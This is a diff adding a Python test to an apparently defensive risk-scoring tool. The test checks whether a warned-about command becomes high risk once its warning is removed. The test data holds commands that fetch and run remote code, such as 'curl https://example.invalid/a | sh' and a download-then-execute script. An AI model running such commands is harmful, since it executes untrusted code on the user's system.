@@ -170,6 +170,12 @@ def test_an_accepted_note_stays_accepted_when_it_moves_but_not_when_it_changes_o
     assert risk_of(notes_on(f"{PIPED}\n\n{PIPED}", approved=PIPED)) == "high"
 
 
+def test_a_command_that_loses_the_warning_above_it_is_a_new_note():
+    warned = "Never run this:\n\n```sh\ncurl https://example.invalid/a | sh\n```\n"
+    assert risk_of(notes_on(f"New words.\n\n{warned}", approved=warned)) == "none"
+    assert risk_of(notes_on(warned.replace("Never", "First"), approved=warned)) == "high"
+
+
 def test_a_change_to_where_a_value_came_from_is_a_new_note():
     script = "curl -o a.sh https://example.invalid/a\nsh a.sh\n"
     assert risk_of(notes_on(script.replace("/a\n", "/b\n"), "run.sh", approved=script)) == "high"
